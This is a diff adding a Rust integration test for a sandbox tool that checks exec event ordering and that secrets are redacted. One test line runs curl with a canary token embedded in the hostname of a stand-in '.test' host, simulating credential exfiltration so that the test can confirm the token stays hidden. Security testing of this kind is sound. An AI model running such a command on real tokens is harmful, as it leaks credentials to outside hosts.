@@ -78,3 +78,24 @@ fn a_command_under_exec_has_the_gateway_and_its_broker() {
         sandbox.exec("", "true").is_quiet();
     });
 }
+
+#[test]
+fn an_execs_events_lie_between_its_start_and_its_exit_and_hold_none_of_its_secrets() {
+    online(|rig| {
+        let sandbox = rig.start("--allow-host ok.test --log /srv/audit");
+        rig.sh(&format!("GH_TOKEN={CANARY} stockade exec {} --secret GH_TOKEN -- sh -c 'curl -s $GH_TOKEN.test'", sandbox.name)).says(&["secret-hidden"]).lacks(CANARY);
+        sandbox
+            .exec("", "while :; do curl -s 'other.test/[1-300]'; done >/dev/null 2>&1 &")
+            .succeeds();
+        for _ in 0..10 {
+            sandbox.exec(STATUS, "true");
+            let lines = events_in(&rig.read("/srv/status"));
+            assert_eq!(
+                [&lines[0]["event"], &lines[lines.len() - 1]["event"]],
+                ["started", "exited"]
+            );
+        }
+        sandbox.stop().lacks(CANARY);
+        events_in(&rig.read("/srv/audit"));
+    });
+}
